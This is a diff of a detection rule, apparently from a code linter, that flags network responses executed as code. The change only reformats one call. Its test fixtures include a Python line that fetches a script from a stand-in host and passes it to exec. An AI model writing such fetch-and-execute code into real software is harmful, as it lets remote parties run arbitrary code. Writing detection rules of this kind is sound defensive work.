@@ -18,7 +18,11 @@ export default defineRule({
   *check(surface) {
     yield* downloadsRunIn(surface, true);
     for (const { code, span } of flowsInto(surface, FETCHES))
-      yield* weighed(code.origin, { span, subject: code.subject, severity: "critical", message: "a response is run as code" }, "high");
+      yield* weighed(
+        code.origin,
+        { span, subject: code.subject, severity: "critical", message: "a response is run as code" },
+        "high",
+      );
   },
   shouldFlag: [
     script("update.py", 'reply = requests.get("https://get.example/u.py")\nexec(reply.text)'),
